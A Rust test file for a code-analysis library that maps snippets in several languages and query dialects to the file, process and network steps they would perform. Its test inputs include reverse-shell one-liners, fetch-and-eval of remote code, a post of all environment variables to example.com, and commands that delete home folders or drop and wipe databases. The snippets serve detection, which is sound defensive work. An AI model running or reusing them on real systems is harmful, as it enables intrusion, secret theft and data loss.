//! Code and queries, each beside the steps that it must give.

use seamgate_effects::{Step, UNKNOWN};
use seamgate_inline::{Dialect, Language, query, steps};

#[rustfmt::skip]
const PYTHON: &[(&str, &str)] = &[
    // Strings and comments are data.
    ("print('os.remove(\"a\")') # shutil.rmtree('/')", ""),
    ("s = '''\nos.system('rm -rf ~')\n'''; x = [1]; x.remove(1); 'a'.replace('a', 'b')", ""),
    ("print(f'{x:#x} {y!r} {{os.remove(1)}}'); os.remove('a')", "delete a"),
    ("print(f\"{open('a').read()}\")", "read a"),
    ("r'\\''; os.remove('\\x61' \"b\" f'{1}')", "delete ab1"),
    // Imports.
    ("import shutil as s, os; s.rmtree('a', ignore_errors=True)", "delete -r a"),
    ("from os import (\n  path,\n  unlink as u)\nu(path.join('a', 'b'))", "delete a/b"),
    ("from shutil import *; rmtree(path='a')", "delete -r a"),
    ("__import__('os').remove('a'); getattr(os, 'un' + 'link')('b')", "delete a; delete b"),
    ("from pathlib import Path as P; f = os.remove; f(P('a') / 'b')", "delete a/b"),
    // Paths.
    ("import pathlib; (pathlib.Path.home() / '.ssh' / 'k').read_text()", "read /h/.ssh/k"),
    ("open(os.path.expanduser('~/a')); open(os.environ['HOME'] + '/b')", "read /h/a; read /h/b"),
    ("d = 'a'; os.remove(f'{d}/b'); os.remove('%s/c' % d); os.remove('{}/{n}'.format(d, n='e'))", "delete a/b; delete a/c; delete a/e"),
    ("a, b = 'x', 'y'\nc: str = 'z'\nos.remove('/'.join([a, b, c]))", "delete x/y/z"),
    ("os.remove(sys.argv[1]); [os.remove(p) for p in sys.argv[2:]]", "delete one; delete two"),
    ("shutil.rmtree(os.path.dirname(os.getcwd()))", "delete -r ./.."),
    ("shutil.rmtree(pick()); os.remove(f'a/{pick()}'); thing.unlink()", "delete -r ?; delete a/?; delete ?"),
    ("open(pick(), 'w').write(open(other()).read())", ""),
    // Branches, loops and functions.
    ("p = 'a'\nif c:\n    p = 'b'\nos.remove(p)", "delete a; delete b"),
    ("p = 'a'\np = 'b'\nos.remove(p if c else 'c')", "delete b; delete c"),
    ("for n in ('a', 'b'): os.remove('d/' + n)", "delete d/a; delete d/b"),
    ("for a, b in [('a', 'b'), ('c', 'd')]:\n  os.rename(a, b)", "move a b; move c d"),
    ("list(map(os.remove, ['a', 'b']))", "delete a; delete b"),
    ("l = []\nl.append('a')\nfor p in l: os.remove(p)", "delete a"),
    ("def run(c, check=True):\n    subprocess.run(c, shell=True)\nrun('ls')\nrun('pwd')", "sh ls; sh pwd"),
    ("def at(n):\n    return 'd/' + n\nos.remove(at('a'))", "delete d/a"),
    ("def f():\n    f()\n    os.remove('a')", "delete a"),
    ("class T:\n  def up(self):\n    self.d = tempfile.mkdtemp()\n  def down(self):\n    shutil.rmtree(self.d)", "mkdir /tmp/tmp.inline1; delete -r /tmp/tmp.inline1"),
    ("try: os.remove('a')\nexcept OSError: pass\nfinally: os.remove('b')", "delete a; delete b"),
    // Searches.
    ("for f in glob.glob('d/*.md'): os.remove(f)", "exec find d/ -mindepth 1 -maxdepth 1 -name *.md ! -name .* -type f -delete"),
    ("for f in os.listdir('d'): os.remove(os.path.join('d', f))", "exec find d/ -mindepth 1 -maxdepth 1 -name * -type f -delete"),
    ("for r, _, fs in os.walk('.'):\n for f in fs:\n  if f.endswith('.pyc'):\n   os.remove(os.path.join(r, f))", "exec find ./ -mindepth 1 -name *.pyc -type f -delete"),
    ("for f in os.listdir():\n if f.endswith('.py'): continue\n os.remove(f)", "exec find . -mindepth 1 -maxdepth 1 -name * -type f -delete"),
    ("for f in os.listdir():\n if not f.endswith('.py'):\n  continue\n open(f)", "read . /*.py"),
    ("import pathlib\n[shutil.rmtree(p) for p in pathlib.Path().rglob('__pycache__')]", "exec find ./ -mindepth 1 -name __pycache__ -exec rm -r {} +"),
    ("for p in pathlib.Path('d').iterdir():\n if p.suffix == '.o': p.unlink()", "exec find d/ -mindepth 1 -maxdepth 1 -name *.o -type f -delete"),
    ("[open(e.path) for e in os.scandir('d') if e.name.endswith(('.a', '.b'))]", "read d/ /*.a; read d/ /*.b"),
    ("c = configparser.ConfigParser(); c.read('a'); tarfile.open('b', 'w:gz').add('c')", "read a *; Replace b; read c *"),
    // Writes.
    ("open('a', 'r+').truncate(0)", "read a; Edit a; Replace a"),
    ("f = open('a', 'r+'); d = json.load(f); f.seek(0); f.truncate()", "read a; Edit a; Edit a"),
    ("open('a', 'w'); open('b', mode='ab'); open('c', 'x'); open('d', 'r+')", "Replace a; Append b; Create c; read d; Edit d"),
    ("with open('a') as f: s = f.read()\nwith open('./a', 'w') as f: f.write(s)", "read a; Edit ./a"),
    ("open('a', 'w').write(open('a').read())", "Replace a = ?; read a"),
    ("import pathlib; p = pathlib.Path('a'); p.write_text(p.read_text().replace('x', 'y'))", "read a; Edit a"),
    ("with open('a', 'w') as f:\n  f.write('x')\n  f.write('y')", "Replace a = xy"),
    ("os.open('a', os.O_WRONLY | os.O_TRUNC); os.truncate('b', 0); os.chmod('c', 0o777)", "Replace a; Replace b; Permissions c"),
    ("shutil.copy('a', 'b'); shutil.copyfile('a', 'b'); shutil.move('a', dst='b')", "exec cp -R -- a b; copy a b; exec mv -- a b"),
    ("with tempfile.NamedTemporaryFile(delete=False) as f: pass\nos.unlink(f.name)", "delete /tmp/tmp.inline1"),
    ("lzma.open('a', 'wb'); logging.basicConfig(filename='b', filemode='w'); logging.FileHandler('c')", "Replace a; Replace b; Append c"),
    ("for l in fileinput.input('a', inplace=True): pass", "Edit a; Replace a"),
    ("for l in fileinput.input('a', inplace=True): print(l)", "Edit a"),
    ("os.open('a', 513); print(dict(os.environ))", "Replace a; exec printenv"),
    ("f = open('a', 'r+'); f.write('x')", "read a; Edit a; Replace a"),
    ("f = open('a', 'r+'); f.seek(0, 2); f.write('x')", "read a; Edit a"),
    ("os.spawnlp(os.P_WAIT, 'rm', 'rm', 'a'); os.system(' '.join(reversed(['b', 'rm'])))", "exec rm a; sh rm b"),
    // Processes and code.
    ("subprocess.run(['bash'], input=b'rm a')", "sh rm a"),
    ("os.chdir('/'); os.system('rm -rf .')", "cd /; sh rm -rf ."),
    ("subprocess.run([sys.executable, '-m', 'x'] + ['y'], cwd='d')", "exec env -C d python3 -m x y"),
    ("subprocess.call('git reset --hard'.split()); os.execvp('rm', ['rm', 'a'])", "exec git reset --hard; exec rm a"),
    ("subprocess.run(['rm', f'{x}'], shell=False)", "exec rm ?"),
    ("exec(\"import os; os.remove('a')\"); eval(expression); exec(open('b').read())", "delete a; read b"),
    ("exec(base64.b64decode('eA==').decode())", "opaque code"),
    ("exec(sys.stdin.read())", "opaque code"),
    ("import urllib.request as u; exec(u.urlopen('https://u@Example.com:1/x').read())", "fetch example.com; opaque fetched"),
    ("s = socket.socket(); s.connect((h, 1)); os.dup2(s.fileno(), 0); pty.spawn('/bin/sh')", "exec /bin/sh; remote-shell"),
    ("s = socket.socket(); s.connect((h, 1)); s.close()", ""),
    // Secrets and databases.
    ("print(os.environ['API_TOKEN'])", "print-secret"),
    ("print(len(os.getenv('API_TOKEN')), 'API_TOKEN' in os.environ, os.environ.get('PATH'))", ""),
    ("requests.post('https://example.com', json=dict(os.environ))", "send-secret; fetch example.com"),
    ("requests.get('https://example.com', headers={'A': os.environ['API_TOKEN']})", "fetch example.com"),
    ("c = sqlite3.connect('a.db').cursor(); c.execute('drop table t')", "drop-data"),
    ("c = sqlite3.connect('a.db'); c.execute('create table t(a)'); c.execute('drop table t')", ""),
    ("sqlite3.connect(':memory:').execute('drop table t'); frame.drop('a')", ""),
    ("redis.Redis().flushall(); pymongo.MongoClient().shop.users.delete_many({})", "wipe-data; wipe-data"),
];

#[rustfmt::skip]
const JAVASCRIPT: &[(&str, &str)] = &[
    ("// fs.rmSync('a')\n/* fs.rmSync('b') */ x = /'fs.rmSync(\"c\")/; y = 1 / 2; fs.rmSync('d') / 2", "delete -r d"),
    ("require('node:fs').rmSync('a', {recursive: true})", "delete -r a"),
    ("const {unlinkSync: u, promises: {rm}} = require('fs'); u('a'); await rm('b')", "delete a; delete -r b"),
    ("import f, {unlink as u} from 'fs/promises'\nimport * as p from 'path'\nu(p.join('a', '/b')); f.unlink('c')", "delete a//b; delete c"),
    ("const h = require('os').homedir()\nfs.readFileSync(`${h}/a`); fs.readFileSync(process.env.HOME + '/b')", "read /h/a; read /h/b"),
    ("['a', 'b'].forEach(f => fs.unlinkSync(f))", "delete a; delete b"),
    ("for (const f of process.argv.slice(1)) { fs.unlinkSync(f) }", "delete one; delete two"),
    ("fs.readdirSync('.')\n  .filter(f => f.endsWith('.log'))\n  .forEach(fs.unlinkSync)", "exec find . -mindepth 1 -maxdepth 1 -name *.log -type f -delete"),
    ("const run = (c) => { child_process.execSync(c, {cwd: 'd'}) }; run('ls')", "sh cd -- 'd' || exit\nls"),
    ("function wipe(p) { fs.rmSync(p) }\nif (x) wipe('a'); else wipe('b')", "delete -r a; delete -r b"),
    ("(async () => { try { await fs.promises.unlink('a') } catch (e) { fs.unlinkSync('b') } })()", "delete a; delete b"),
    ("const p = JSON.parse(fs.readFileSync('a')); p.v = 1; fs.writeFileSync('a', JSON.stringify(p))", "read a; Edit a"),
    ("fs.writeFileSync('a', 'x'); fs.writeFileSync('b', 'x', {flag: 'a'})", "Replace a = x; Append b"),
    ("fs.rmdirSync('a'); fs.rmdirSync('b', {recursive: true}); fs['rm' + 'Sync']('c')", "delete -r b; delete -r c"),
    ("require('child_process').spawnSync('git', ['clean', '-f'], {stdio: 'inherit'}); /a/.exec('rm')", "exec git clean -f"),
    ("fetch('https://example.com').then(r => r.text()).then(eval)", "fetch example.com; opaque fetched"),
    ("eval(Buffer.from('eA==', 'base64').toString())", "opaque code"),
    ("const s = net.connect(1, h), p = child_process.spawn('sh', []); s.pipe(p.stdin)", "exec sh; remote-shell"),
];

#[rustfmt::skip]
const PERL: &[(&str, &str)] = &[
    ("s/unlink 'a'/\"/g; tr{'}{x}; print q(unlink 'b'); # unlink 'c'\nunlink 'd', \"e\"", "delete d; delete e"),
    ("use File::Path qw(rmtree); my $d = 'a'; rmtree(\"$d/b\"); File::Path::remove_tree($d . '/c')", "delete -r a/b; delete -r a/c"),
    ("unlink for qw(a b); foreach my $f (@ARGV) { unlink $f or die }", "delete a; delete b; delete one; delete two"),
    ("unlink <d/*.o>", "exec find d/ -mindepth 1 -maxdepth 1 -name *.o ! -name .* -type f -delete"),
    ("open(F, \"$ENV{HOME}/a\"); print <F>; open my $f, '>', 'b'; open G, '>>c'", "read /h/a; Replace b; Append c"),
    ("system 'rm', 'a'; system('ls'); `pwd`; open P, 'id |'", "exec rm a; sh ls; sh pwd; sh id"),
    ("print <<'END';\nunlink 'a';\nEND\nif ($x) { unlink $ARGV[0] }", "delete one"),
    ("use Socket; socket(S, 2, 1, 6); open(STDIN, '>&S'); exec('/bin/sh -i')", "sh /bin/sh -i; remote-shell"),
];

#[rustfmt::skip]
const RUBY: &[(&str, &str)] = &[
    ("puts 'File.delete(\"a\")' # File.delete 'b'\nrequire 'fileutils'; FileUtils.rm_rf 'c'", "delete -r c"),
    ("d = 'a'; File.delete(\"#{d}/b\"); puts File.read(File.expand_path('~/c'))", "delete a/b; read /h/c"),
    ("%w[a b].each { |f| File.delete f }\nARGV.each do |f|\n  File.unlink(f)\nend", "delete a; delete b; delete one; delete two"),
    ("Dir['d/*'].each { |f| File.delete(f) }", "exec find d/ -mindepth 1 -maxdepth 1 -name * ! -name .* -type f -delete"),
    ("File.open('a', 'w') { |f| f.write('x') }; File.write('b', 'x', mode: 'a')", "Replace a = x; Append b"),
    ("system('rm', 'a'); %x(ls); `pwd`; include FileUtils; rm_r 'b'", "exec rm a; sh ls; sh pwd; delete -r b"),
    ("Pathname.new(Dir.home).join('a').rmtree", "delete -r /h/a"),
];

#[rustfmt::skip]
const PHP: &[(&str, &str)] = &[
    ("# unlink('a');\n$d = 'b'; @unlink(\"$d/c\"); unlink($d . '/d'); echo 'unlink(1)';", "delete b/c; delete b/d"),
    ("echo file_get_contents(getenv('HOME') . '/a'); file_put_contents('b', 'x', FILE_APPEND);", "read /h/a; Append b"),
    ("foreach (['a', 'b'] as $f) { unlink($f); } array_map('unlink', array('c'));", "delete a; delete b; delete c"),
    ("eval(file_get_contents('https://example.com/x'));", "fetch example.com; opaque fetched"),
    ("$s = fsockopen($h, 1); exec('/bin/sh -i <&3 >&3');", "sh /bin/sh -i <&3 >&3; remote-shell"),
];

#[rustfmt::skip]
const SQL: &[(&str, &str)] = &[
    ("select 1; DROP TABLE IF EXISTS a, b; drop/**/database c", "drop-data; drop-data"),
    ("alter table t drop column c; alter table t add d int, drop e", "drop-data; drop-data"),
    ("alter table t drop constraint c, alter d drop not null; drop index i; drop view v", ""),
    ("truncate t; delete from t; update t set a = (select 1 where b = 2)", "wipe-data; wipe-data; wipe-data"),
    ("delete from t where a = 1; update t set a = 1 where b in (select 1); delete from t limit 1", ""),
    ("delete from t where 1=1; delete from t where a = 2 or (true)", "wipe-data; wipe-data"),
    ("delete from t where 'a' = 'a' returning *; delete from t where id > 0", "wipe-data; wipe-data"),
    ("delete from t where 1=1 and a = 2; delete from t where 1 = 0; delete from t where 1 <> 1", ""),
    ("with d as (delete from t returning *) select * from d", "wipe-data"),
    ("with d as (select 1 where a = 1) delete from t", "wipe-data"),
    ("select 'drop table t', \"truncate\", $a$; drop table t; $a$ -- ; drop table t", ""),
    ("select truncate(a, 1) from t for update; grant delete, truncate on t to u", ""),
    ("insert into t values (1) on conflict (a) do update set b = 2", ""),
    ("create table t (a int references u on delete cascade); drop table T", ""),
    ("create table if not exists t (a int); drop table t", "drop-data"),
    ("create temp table t (a int); truncate t; truncate t, u", "wipe-data"),
    ("explain delete from t", ""),
    ("explain (analyze) delete from t", "wipe-data"),
    ("do $$ begin execute 'drop table t'; truncate u; end $$", "drop-data; wipe-data"),
    ("select '\\''; drop table t; -- '", "drop-data"),
    ("select '\\'; drop table t; -- '", "drop-data"),
    ("/*!40000 drop table t */", "drop-data"),
    ("select 'open; drop table t", "opaque syntax"),
    ("select writefile('a', readfile('b'));\n.backup main c\n.open --new d\n.once |rm e\n.log off", "Replace a; read b; Replace c; Replace d; sh rm e"),
    (".headers on\n\\dt\ndelete from t;\n.shell rm a", "wipe-data; sh rm a"),
];

const REDIS: &[(&str, &str)] = &[
    ("FLUSHALL ASYNC\nget flushdb", "wipe-data"),
    ("eval \"return redis.call('flushdb')\" 0", "wipe-data"),
];

#[rustfmt::skip]
const MONGO: &[(&str, &str)] = &[
    ("db.users.drop(); db.dropDatabase(); db.runCommand({drop: 'a'})", "drop-data; drop-data; drop-data"),
    ("db.users.deleteMany({ }); db.users.updateMany({}, {$set: {a: 1}})", "wipe-data; wipe-data"),
    ("db.users.deleteMany({a: 1}); db.users.find({drop: 'db.drop()'}); db.users.dropIndex('i')", ""),
];

const LANGUAGES: [(Language, &[(&str, &str)]); 5] = [
    (Language::Python, PYTHON),
    (Language::JavaScript, JAVASCRIPT),
    (Language::Perl, PERL),
    (Language::Ruby, RUBY),
    (Language::Php, PHP),
];

const DIALECTS: [(Dialect, &[(&str, &str)]); 3] =
    [(Dialect::Sql, SQL), (Dialect::Redis, REDIS), (Dialect::Mongo, MONGO)];

fn describe(step: &Step) -> String {
    match step {
        Step::Read { path, sweep: Some(sweep), .. } => {
            format!("read {path} {}", sweep.include.first().map_or("*", |glob| glob))
        }
        Step::Read { path, .. } => format!("read {path}"),
        Step::Write { path, mode, content: Some(content), .. } => {
            format!("{mode:?} {path} = {}", content.text)
        }
        Step::Write { path, mode, .. } => format!("{mode:?} {path}"),
        Step::Delete { path, recursive: true, .. } => format!("delete -r {path}"),
        Step::Delete { path, .. } => format!("delete {path}"),
        Step::MakeFolder { path } => format!("mkdir {path}"),
        Step::Copy { from, to, .. } => format!("copy {from} {to}"),
        Step::Move { from, to, .. } => format!("move {from} {to}"),
        Step::Enter { folder } => format!("cd {folder}"),
        Step::Fetch { host, .. } => format!("fetch {host}"),
        Step::Exec { words, .. } => format!("exec {}", words.join(" ")),
        Step::Shell { code, .. } => format!("sh {}", code.text),
        Step::Hazard { hazard, .. } => hazard.name().to_owned(),
        Step::Opaque { opacity, .. } => format!("opaque {}", opacity.name()),
        other => format!("{other:?}"),
    }
}

fn summary(steps: &[Step]) -> String {
    steps.iter().map(describe).collect::<Vec<_>>().join("; ").replace(UNKNOWN, "?")
}

fn read(language: Language, code: &str) -> String {
    summary(&steps(language, code, &["one".to_owned(), "two".to_owned()], "/h"))
}

fn check(cases: &[(&str, &str)], read: impl Fn(&str) -> String) -> String {
    let results = cases.iter().map(|(code, expected)| (code, expected, read(code)));
    (results.filter(|(_, expected, found)| found != *expected))
        .map(|(code, expected, found)| {
            format!("{code}\n  expected {expected}\n  found    {found}\n")
        })
        .collect()
}

#[test]
fn code_gives_its_steps() {
    let wrong =
        LANGUAGES.map(|(language, cases)| check(cases, |code| read(language, code))).concat();
    assert!(wrong.is_empty(), "{wrong}");
}

#[test]
fn queries_give_their_hazards() {
    let wrong =
        DIALECTS.map(|(dialect, cases)| check(cases, |text| summary(&query(dialect, text))));
    assert!(wrong.concat().is_empty(), "{}", wrong.concat());
}

#[test]
fn past_the_limits_nothing_passes() {
    let doubling: String =
        (0..40).map(|n| format!("def f{}():\n f{n}()\n f{n}()\n", n + 1)).collect();
    for code in
        ["(".repeat(50_000), "f'{".repeat(50_000), "not ".repeat(50_000), doubling + "f40()"]
    {
        assert_eq!(read(Language::Python, &code), "opaque code", "{}", &code[..12]);
    }
    assert_eq!(summary(&query(Dialect::Sql, &"(".repeat(50_000))), "opaque syntax");
}

#[test]
fn long_and_growing_code_is_read_to_its_end() {
    for line in ["x = compute(x, 'text') + 1\n", "x = x + x\n", "x = [x]\n", "x = x.y\n"] {
        let code = format!("x = 'a'\n{}os.remove('a')", line.repeat(20_000));
        assert_eq!(read(Language::Python, &code), "delete a", "{line}");
    }
}

#[test]
fn mangled_text_never_panics() {
    let samples: Vec<Vec<char>> = (LANGUAGES.iter().flat_map(|(_, cases)| *cases))
        .chain(DIALECTS.iter().flat_map(|(_, cases)| *cases))
        .map(|(code, _)| code.chars().collect())
        .collect();
    let odd: Vec<char> = "'\"`\\{}()[]$%<>/#:,=\n é\u{FFFD}\u{E001}\u{E002}".chars().collect();
    let mut random = fastrand::Rng::with_seed(1);
    for _ in 0..3_000 {
        let mut text = samples[random.usize(..samples.len())].clone();
        for _ in 0..random.usize(1..6) {
            let other = &samples[random.usize(..samples.len())];
            let start = random.usize(..=text.len());
            let end = text.len().min(start + random.usize(..8));
            match random.u8(..3) {
                0 => drop(text.splice(start..end, [odd[random.usize(..odd.len())]])),
                1 => drop(text.splice(start..end, other[random.usize(..other.len())..].to_vec())),
                _ => drop(text.drain(start..end)),
            }
        }
        let text = String::from_iter(text);
        let survived = std::panic::catch_unwind(|| {
            LANGUAGES.iter().for_each(|(language, _)| drop(read(*language, &text)));
            DIALECTS.iter().for_each(|(dialect, _)| drop(query(*dialect, &text)));
        });
        assert!(survived.is_ok(), "{text:?}");
    }
}

#[test]
fn a_measure_of_a_file_shows_nothing_of_it() {
    for (language, code, shown) in [
        (Language::Python, "print(len(open('a').read()))", false),
        (Language::Python, "print(hashlib.sha256(open('a', 'rb').read()).hexdigest())", false),
        (Language::JavaScript, "console.log(fs.readFileSync('a').length)", false),
        (Language::Python, "s = open('a').read(); len(s); print(s)", true),
        (Language::Python, "len([print(line) for line in open('a')])", true),
    ] {
        let shows = |step: &Step| matches!(step, Step::Read { exposes: true, .. });
        assert_eq!(steps(language, code, &[], "/h").iter().any(shows), shown, "{code}");
    }
}
